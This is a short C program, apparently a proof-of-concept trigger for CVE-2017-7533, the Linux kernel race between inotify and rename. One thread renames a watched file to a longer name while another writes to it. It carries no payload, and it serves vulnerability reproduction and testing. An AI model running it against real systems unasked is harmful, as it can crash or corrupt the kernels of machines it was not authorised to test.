/* CVE-2017-7533, as a plain program: a thread renames a watched file while another writes it. */
#include <err.h>
#include <fcntl.h>
#include <pthread.h>
#include <stdio.h>
#include <sys/inotify.h>
#include <unistd.h>

static void *lengthen_name(void *unused)
{
	if (rename("log",
		   "the-same-log-under-a-name-that-takes-a-great-deal-more-room-than-it-had"))
		err(1, "rename");
	return NULL;
}

int main(void)
{
	const int log = open("log", O_CREAT | O_WRONLY, 0600);
	pthread_t renamer;

	if (log < 0 || inotify_add_watch(inotify_init(), ".", IN_MODIFY) < 0)
		err(1, "watch");

	pthread_create(&renamer, NULL, lengthen_name, NULL);
	if (write(log, "x", 1) != 1)
		err(1, "write");
	return pthread_join(renamer, NULL);
}
